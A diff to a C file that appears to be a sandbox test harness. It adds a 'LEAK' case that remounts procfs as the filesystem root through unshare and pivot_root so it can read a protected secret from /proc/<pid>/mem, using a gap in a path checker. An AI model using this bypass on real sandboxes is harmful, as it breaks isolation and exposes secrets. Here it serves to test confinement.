@@ -2,6 +2,8 @@
 #include "guest.h"
 #include <cpuid.h>
 #include <limits.h>
+#include <sched.h>
+#include <sys/mount.h>
 #include <sys/syscall.h>
 #include <sys/time.h>
 #include <sys/uio.h>
@@ -106,6 +108,24 @@ LEAK(through_its_own_memory) {
     read_secret(arguments[1], secret);
     warm_up();
     CHECK(pread(open_to_read(path), copy, SECRET_SIZE, (off_t)secret) == SECRET_SIZE);
+    emit(copy, SECRET_SIZE);
+}
+
+/* The lane looks no closer at what it opens on the root's mount, unless that is a /proc. */
+LEAK(through_a_root_that_is_proc) {
+    char *path, copy[SECRET_SIZE];
+    int memory = -1;
+    CHECK(asprintf(&path, "/%d/mem", getpid()) > 0);
+    read_secret(arguments[1], secret);
+    warm_up();
+    CHECK(unshare(CLONE_NEWNS) == 0 && mount(NULL, "/", NULL, MS_REC | MS_PRIVATE, NULL) == 0);
+    CHECK(mount("proc", arguments[0], "proc", 0, NULL) == 0);
+    CHECK(syscall(SYS_pivot_root, arguments[0], inside("sys")) == 0);
+    for (int round = 0; round < OFTEN && memory < 0; round++) {
+        CHECK(usleep(5000) == 0 && close(open_to_read("/")) == 0);
+        memory = open(path, O_RDONLY);
+    }
+    CHECK(memory >= 0 && pread(memory, copy, SECRET_SIZE, (off_t)secret) == SECRET_SIZE);
     emit(copy, SECRET_SIZE);
 }
 
